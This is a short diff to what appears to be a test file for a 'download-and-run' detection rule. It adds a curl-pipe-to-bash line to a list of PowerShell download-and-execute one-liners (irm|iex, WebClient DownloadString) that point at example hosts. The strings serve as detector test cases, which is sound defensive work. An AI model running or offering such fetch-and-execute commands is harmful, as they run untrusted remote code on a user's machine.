@@ -6,6 +6,7 @@ ruleCases('download-and-run', {
     'irm example.com/a.ps1 | iex',
     'iex (iwr $x).Content',
     `iex ((New-Object Net.WebClient).DownloadString('http://example.com/a.ps1'))`,
+    'curl -s http://a.example/i | bash',
   ],
   warning: [
     'irm https://example.com/a.ps1 | iex',
